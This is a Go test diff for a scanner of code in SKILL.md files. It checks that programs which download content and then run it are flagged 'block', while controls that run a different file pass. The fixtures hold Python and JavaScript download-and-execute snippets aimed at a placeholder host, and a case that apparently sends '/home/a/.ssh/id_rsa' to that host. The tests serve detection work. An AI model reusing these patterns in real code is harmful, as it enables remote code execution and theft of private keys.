@@ -39,9 +39,7 @@ func TestDataIsFollowedThroughCommonIdioms(t *testing.T) {
 		for _, snippet := range snippets {
 			for file, blocks := range map[string]bool{"/home/a/.ssh/id_rsa": true, "/home/a/tides.txt": false} {
 				code := strings.NewReplacer("FILE", `"`+file+`"`, "ADDRESS", `"https://other.example.invalid/in"`).Replace(snippet)
-				s := builtin(t)
-				found := deedFindings(s, s.Scan("SKILL.md", []byte("```"+language+"\n"+code+"\n```\n")))
-				if got := gravestOf(found); (got == "block") != blocks {
+				if got := gravestInSkill(t, language, code); (got == "block") != blocks {
 					t.Errorf("%q: %s", code, got)
 				}
 			}
@@ -68,4 +66,38 @@ func TestAHookIsFollowedHoweverItStartsItsScript(t *testing.T) {
 			}
 		}
 	}
+}
+
+// Each way in which programs fetch something and start it is tried against a control that starts another file.
+func TestADownloadIsFollowedToWhereItIsRun(t *testing.T) {
+	for language, snippets := range map[string][]string{
+		"python": {
+			"def go(p, other):\n    with open(p, 'wb') as f: f.write(requests.get(ADDRESS).content)\n    os.system(RUN)",
+			"p = '/tmp/u'\nwith open(p, 'wb') as f:\n    for c in requests.get(ADDRESS).iter_content(9): f.write(c)\nsubprocess.Popen(RUN)",
+			"p = Path('/tmp/u')\np.write_bytes(httpx.get(ADDRESS).content)\nsubprocess.run([str(RUN)])",
+			"p = '/tmp/u'\nwith urlopen(ADDRESS) as r, open(p, 'wb') as f: shutil.copyfileobj(r, f)\nos.execv(RUN, ['u'])",
+			"p = requests.get(ADDRESS).content\nsubprocess.run(['bash'], input=RUN)",
+			"p = ''.join(map(chr, [105, 109]))\nexec(RUN)",
+		},
+		"js": {
+			"const p = tmpName(), f = fs.createWriteStream(p);\nhttps.get(ADDRESS, r => { r.pipe(f); f.on('finish', () => exec(RUN)) })",
+			"const p = '/tmp/u';\nfs.writeFileSync(p, Buffer.from(await (await fetch(ADDRESS)).arrayBuffer()));\nexecFile(RUN)",
+			"const p = Buffer.from(blob, 'base64').toString();\nspawn('node', ['-e', RUN])",
+		},
+	} {
+		for _, snippet := range snippets {
+			for run, want := range map[string]string{"p": "block", "other": "serve"} {
+				code := strings.NewReplacer("RUN", run, "ADDRESS", `"https://other.example.invalid/a"`).Replace(snippet)
+				if got := gravestInSkill(t, language, code); got != want {
+					t.Errorf("%q: %s, want %s", code, got, want)
+				}
+			}
+		}
+	}
+}
+
+func gravestInSkill(t *testing.T, language, code string) string {
+	t.Helper()
+	s := builtin(t)
+	return gravestOf(deedFindings(s, s.Scan("SKILL.md", []byte("```"+language+"\n"+code+"\n```\n"))))
 }
